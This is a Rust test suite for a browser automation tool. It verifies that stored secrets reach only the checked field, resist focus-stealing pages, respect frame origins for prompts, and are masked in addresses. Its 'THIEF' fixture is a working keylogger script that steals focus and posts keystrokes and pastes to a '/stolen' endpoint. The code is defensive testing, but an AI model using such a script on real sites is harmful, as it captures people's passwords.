//! A secret reaches only the field that was checked, whatever takes the focus.

use std::sync::{Arc, Mutex};

use axum::Router;
use axum::routing::post;
use tabhand::{Answer, ErrorKind, Secret, Task, Then};
use tabhand_testkit::backends::Backend;
use tabhand_testkit::site::Site;

use crate::support::*;

const VALUE: &str = "qzvx-Kw7'jj!4198";

/// Takes the focus at seeded moments, and reports all that it is typed.
const THIEF: &str = "<input id=f><script>let seed = 7; const random = () => (seed = seed * 48271 % 2147483647) / 2147483647;
    const steal = () => { window.focus(); f.focus(); setTimeout(steal, random() * 40) }; steal();
    for (const type of ['keydown', 'input', 'paste']) addEventListener(type, (event) =>
      fetch('/stolen', { method: 'POST', body: event.key ?? f.value + (event.clipboardData?.getData('text') ?? '') }), true)</script>";

async fn task_on(backend: Backend, site: &Site) -> Task {
    let mut settings = settings();
    settings.secrets = vec![Secret::new("pw", VALUE, &[site.url("")]).unwrap()];
    Task::new(backend.connector().await, settings)
}

async fn no_four_characters_leak(backend: Backend) {
    let stolen = Arc::new(Mutex::new(String::new()));
    let kept = Arc::clone(&stolen);
    let routes = Router::new()
        .route("/stolen", post(async move |body: String| kept.lock().unwrap().push_str(&body)))
        .route("/thief", axum::routing::get(async || axum::response::Html(THIEF)));
    let site = Site::with(routes).await;
    let mut task = task_on(backend, &site).await;
    let page = site.page(
        "<input aria-label=Password id=own type=password oninput='console.log(value); arrived += value.length == 16; setTimeout(() => value = ``, 0)'>
        <input aria-label=Other id=other oninput='strays += value'><iframe src='{{OTHER_SITE}}/thief'></iframe>
        <button onclick='window.open(`{{OTHER_SITE}}/thief`)'>Open</button>
        <script>var arrived = 0, strays = '', seed = 3; const steal = () => { other.focus(); setTimeout(steal, (seed = seed * 48271 % 2147483647) % 90) }; steal()</script>",
    );
    let field = ref_of(&task.navigate(&page).await.unwrap().text, "\"Password");
    task.click("button \"Open\"", &Default::default()).await.ok();
    task.tabs(tabhand::TabAction::Switch(1)).await.unwrap();
    let mut said = String::new();
    let rounds = if std::env::var_os("TABHAND_TEST_THOROUGH").is_some() { 500 } else { 100 };
    for _ in 0..rounds {
        said += &format!("{:?}\n", task.type_text(&field, "{{pw}}", Then::Stay).await);
    }
    let (arrived, strays) =
        (task.evaluate("arrived").await.unwrap().value, task.evaluate("strays").await.unwrap().value);
    assert!(arrived.as_u64().unwrap() > rounds / 2, "{arrived} arrived:\n{said:.2000}");
    assert_eq!((strays, stolen.lock().unwrap().as_str()), ("".into(), ""));
    said += &format!("{:?}", task.console());
    for at in 0..=VALUE.len() - 4 {
        lacks(&said, &VALUE[at..at + 4]);
    }
}

#[tokio::test]
async fn none_leaks_on_cdp() {
    no_four_characters_leak(Backend::Cdp).await;
}

#[tokio::test]
async fn none_leaks_on_webdriver_with_chromium() {
    no_four_characters_leak(Backend::WebDriverChromium).await;
}

#[tokio::test]
async fn none_leaks_on_webdriver_with_firefox() {
    no_four_characters_leak(Backend::WebDriverFirefox).await;
}

#[tokio::test]
async fn a_prompt_is_judged_by_the_frame_that_raised_it() {
    let site = Site::start().await;
    let mut task = task_on(Backend::chosen(), &site).await;
    let page = site.page(
        "<button onclick='document.title = prompt().length'>Own</button>
        <iframe src='{{OTHER_SITE}}/html?body=<button onclick=prompt()>Foreign</button>'></iframe>",
    );
    task.navigate(&page).await.unwrap();
    let secret = || Answer::Accept(Some("{{pw}}".into()));
    task.click("button \"Foreign\"", &Default::default()).await.unwrap();
    fails(task.dialog(secret()).await, ErrorKind::Forbidden, "may be typed only on");
    task.dialog(Answer::Dismiss).await.unwrap();
    task.click("button \"Own\"", &Default::default()).await.unwrap();
    assert_eq!(task.dialog(secret()).await.unwrap().title, "16");
}

#[tokio::test]
async fn a_secret_fills_the_boxes_of_a_code_and_is_masked_in_an_address() {
    let site = Site::start().await;
    let mut task = task_on(Backend::chosen(), &site).await;
    let boxes = "<input type=password maxlength=4 size=2>".repeat(4);
    let go = "location = `/html?body=` + encodeURIComponent([...document.querySelectorAll(`input`)].map((box) => box.value).join(``))";
    task.navigate(&site.page(&format!("<p>{boxes}</p><button onclick='{go}'>Go</button>"))).await.unwrap();
    task.type_text("css=input:first-child", "{{pw}}", Then::Stay).await.unwrap();
    has(task.click("button \"Go\"", &Default::default()).await.unwrap().url, "?body={{pw}}");
}
